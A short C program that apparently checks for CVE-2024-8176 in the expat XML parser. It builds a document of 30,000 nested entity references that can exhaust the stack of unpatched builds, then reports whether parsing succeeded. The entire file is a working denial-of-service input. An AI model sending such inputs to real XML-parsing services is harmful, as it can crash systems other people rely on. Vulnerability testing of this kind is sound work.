/* CVE-2024-8176: expat went one call deeper for each entity that refers to another. */
#include <expat.h>
#include <stdio.h>

#define DEPTH 30000

int main(void)
{
	static char text[DEPTH * 40];
	int length = sprintf(text, "<!DOCTYPE a [<!ENTITY e0 'x'>");

	for (int i = 1; i <= DEPTH; i++)
		length += sprintf(text + length, "<!ENTITY e%d '&e%d;'>", i, i - 1);
	length += sprintf(text + length, "]><a>&e%d;</a>", DEPTH);
	puts(XML_Parse(XML_ParserCreate(NULL), text, length, 1) == XML_STATUS_OK ? "parsed" : "refused");
	return 0;
}
